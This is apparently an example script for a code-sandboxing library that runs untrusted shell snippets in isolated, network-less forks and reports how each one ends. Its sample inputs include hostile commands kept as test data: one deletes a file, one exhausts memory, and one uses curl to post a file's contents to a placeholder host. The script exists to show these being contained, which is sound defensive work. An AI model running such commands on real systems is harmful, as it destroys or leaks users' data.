"""Run code that nobody has read: each piece in a fork of its own, with no network and with limits.

Only on KVM is a sandbox a boundary for code that attacks the VMM itself.

Run it with `python examples/untrusted_code.py` once Ramet is up.
"""

from ramet import Egress, ExecResult, Ramet

SUBMISSIONS = {
    "honest": "sort -n numbers | tail -1",
    "vandal": "rm numbers; echo gone",
    "endless": "echo thinking; sleep infinity",
    "greedy": "tail /dev/zero",
    "leaky": "curl -sS --data @numbers http://example.test/",
}


def verdict(result: ExecResult) -> str:
    if result.timed_out or result.out_of_memory:
        return f"out of {'time' if result.timed_out else 'memory'}"
    # As a repr, since its output could otherwise steer this terminal.
    return f"exit {result.exit_code}, {(result.stdout or result.stderr).strip()[:60]!r}"


with Ramet() as client, client.sandbox(egress=Egress(allow=[])) as clean:
    clean.write_file("numbers", "3\n42\n7\n")
    for name, code in SUBMISSIONS.items():
        with clean.fork(max_lifetime=600) as fork:
            result = fork.exec(code, user="user", timeout=3 if name == "endless" else 300)
            denied = "".join(f", denied {each.host}" for each in fork.denials())
        print(f"{name:9}{verdict(result)}{denied}")
    print("The original still has", clean.read_file("numbers").split())
